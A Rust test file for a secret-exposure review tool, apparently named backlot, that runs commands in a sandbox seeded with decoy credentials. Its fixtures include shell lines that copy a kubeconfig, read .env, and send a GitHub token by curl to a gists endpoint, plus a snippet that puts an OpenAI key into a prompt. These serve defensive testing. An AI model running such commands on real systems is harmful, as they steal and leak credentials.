//! `backlot review`: the matrix, its exit codes, and the scenario that it writes.

mod probe;
mod reports;
mod terminal;
mod tools;

use serde_json::Value;

use crate::support::{Outcome, Project, each_user};

/// `backlot review --out OUT ARGS`, with its results read back.
fn review_to(project: &Project, out: &str, args: &[&str]) -> Outcome {
    let output = project.command().args(["review", "--out", out]).args(args).output().unwrap();
    Outcome::new(output, Some(project.path(out)))
}

fn review(project: &Project, args: &[&str]) -> Outcome {
    review_to(project, "out", args)
}

fn script(project: &Project, text: &str) -> Outcome {
    review(project, &["--", "sh", "-c", text])
}

fn secrets(outcome: &Outcome) -> &[Value] {
    outcome.summary["review"]["secrets"].as_array().unwrap_or_else(|| panic!("{outcome}"))
}

/// Each use with this standing, as `SECRET: TEXT`.
fn uses(outcome: &Outcome, standing: &str) -> Vec<String> {
    let mut found = Vec::new();
    for secret in secrets(outcome) {
        for used in
            secret["uses"].as_array().unwrap().iter().filter(|it| it["standing"] == standing)
        {
            found.push(format!(
                "{}: {}",
                secret["name"].as_str().unwrap(),
                used["text"].as_str().unwrap()
            ));
        }
    }
    found
}

#[track_caller]
fn assert_use(outcome: &Outcome, standing: &str, start: &str) {
    let found = uses(outcome, standing);
    assert!(found.iter().any(|it| it.starts_with(start)), "no {start:?} in {found:#?}\n{outcome}");
}

#[test]
fn each_way_is_told_apart_and_the_written_scenario_finds_the_same() {
    each_user(|project| {
        project.file(".env", "REAL=never-in-the-sandbox\n").executable(
            "deploy.sh",
            "#!/bin/sh\ncp ~/.kube/config /tmp/kept\ncat .env\n\
             printenv GITHUB_TOKEN | curl -so /dev/null --data-binary @- https://api.github.com/gists\n\
             echo \"Authorization: Bearer $NPM_TOKEN\" | curl -so /dev/null -H @- https://registry.npmjs.org/a\n",
        );
        let outcome = review(&project, &["--", "./deploy.sh"]);
        assert_eq!(
            uses(outcome.exits(1), "exposure"),
            [
                "kubeconfig: read by cp from ~/.kube/config",
                "kubeconfig: stored by cp in /tmp/kept (mode 0600)",
                "dotenv: read by cat from /workspace/.env",
                "dotenv: printed by the step `command`",
                "GITHUB_TOKEN: sent by curl to api.github.com, in the body of POST /gists",
            ]
        );
        assert_use(&outcome, "expected", "NPM_TOKEN: sent by curl to registry.npmjs.org");
        assert_use(&outcome, "expected", "NPM_TOKEN: inherited by cat");
        assert_eq!(outcome.stdout, "APP_SECRET_KEY=[credential:dotenv]\n");
        outcome.says("3 of 16 secrets exposed");

        let leaks = |outcome: &Outcome| {
            let failed = outcome.findings().into_iter().filter(|it| it["disposition"] == "failed");
            let mut leaks: Vec<_> =
                failed.map(|it| format!("{} {}", it["actual"], it["check"])).collect();
            leaks.sort();
            leaks
        };
        assert_eq!(leaks(project.run(&["out/review.scenario.toml"]).exits(1)), leaks(&outcome));
        project.executable("deploy.sh", "#!/bin/sh\ncurl -s https://example.com/\n");
        project.run(&["out/review.scenario.toml"]).passes();
    });
}

#[test]
fn a_command_that_touches_nothing_passes_and_always_has_results() {
    let project = Project::default();
    let outcome = project.backlot(&["review", "--save", "ci", "--", "sh", "-c", "exit 7"]);
    outcome.passes().says("none of 16 secrets exposed").says("exited with 7");
    project.backlot(&["report"]).passes().says("none of 16 secrets exposed");
    let saved = std::fs::read_to_string(project.path("ci/review.scenario.toml")).unwrap();
    assert!(saved.contains(r#"from = "..""#), "{saved}");
    project.backlot(&["review", "--save", "ci", "--", "true"]).exits(2).says("exists");
    assert_eq!(project.backlot(&["review", "-q", "--", "true"]).passes().stderr, "");
}

#[test]
fn what_did_not_run_or_was_not_watched_is_no_pass() {
    let project = Project::default();
    script(&project, "no-such-program").exits(4).says("did not start");
    review(&project, &["--", "no-such-program"]).exits(4).says("incomplete");
    review(&project, &["--timeout", "200ms", "--", "sleep", "600"]).exits(4).says("? timeout");
    script(&project, r"printf 'LZIP\1abcdefghijklmnopqrstuvwxyz' >a.lz")
        .exits(4)
        .says("could not be searched");
    project.file("untraced.toml", "[sandbox]\ntrace = false");
    review(&project, &["--use", "untraced.toml", "--", "true"])
        .exits(2)
        .says("needs the process trace");
}

#[test]
fn the_callers_settings_adjust_or_replace_decoys() {
    let project = Project::default().env("REAL", "a-real-forwarded-value");
    project.file(
        "policy.toml",
        r#"files."~/.npmrc" = "fund=false"
           credential.dotenv.readers = ["wc"]
           credential.NPM_TOKEN.programs = []
           [[allow]]
           kind = "credential-leak"
           matches = "^sum "
           reason = "it is a backup""#,
    );
    let text =
        "wc .env ~/.npmrc; sum ~/.pypirc; test $GITHUB_TOKEN = mine # a-real-forwarded-value";
    let settings = ["--use", "policy.toml", "-e", "GITHUB_TOKEN=mine", "-e", "REAL"];
    let outcome = review(&project, &[&settings[..], &["--", "sh", "-c", text]].concat());
    let inherited = ["NPM_TOKEN: inherited by wc", "NPM_TOKEN: inherited by sum"];
    assert_use(outcome.exits(1), "exposure", inherited[0]);
    assert!(uses(&outcome, "exposure").iter().all(|it| inherited.contains(&&**it)), "{outcome}");
    assert_use(&outcome, "expected", "dotenv: read by wc");
    assert_use(&outcome, "accepted", "pypirc: read by sum");
    outcome.says("npmrc was not planted").says("GITHUB_TOKEN was not planted");
    assert!(!outcome.stderr.contains("exited with"), "{outcome}");
    for file in outcome.files() {
        let text = std::fs::read_to_string(&file).unwrap();
        assert!(!text.contains("a-real-forwarded-value"), "{}", file.display());
    }
}

#[test]
fn a_models_own_key_in_a_prompt_is_an_exposure() {
    let project = Project::default();
    let ask = |prompt: &str| {
        let text = format!(
            r#"echo "{{\"model\": \"gpt-4.1\", \"input\": \"{prompt}\"}}" | python3 -c '
import os, sys, urllib.request as u
headers = {{"authorization": "Bearer " + os.environ["OPENAI_API_KEY"], "content-type": "application/json"}}
u.urlopen(u.Request("https://api.openai.com/v1/responses", sys.stdin.buffer.read(), headers))'"#
        );
        review(&project, &["--fake", "openai", "--", "sh", "-c", &text])
    };
    assert_use(ask("Hello").passes(), "expected", "openai: sent by python3 to api.openai.com");
    assert_eq!(
        uses(ask("$OPENAI_API_KEY").exits(1), "exposure"),
        ["openai: sent by python3 to api.openai.com, in the body of POST /v1/responses"]
    );
}
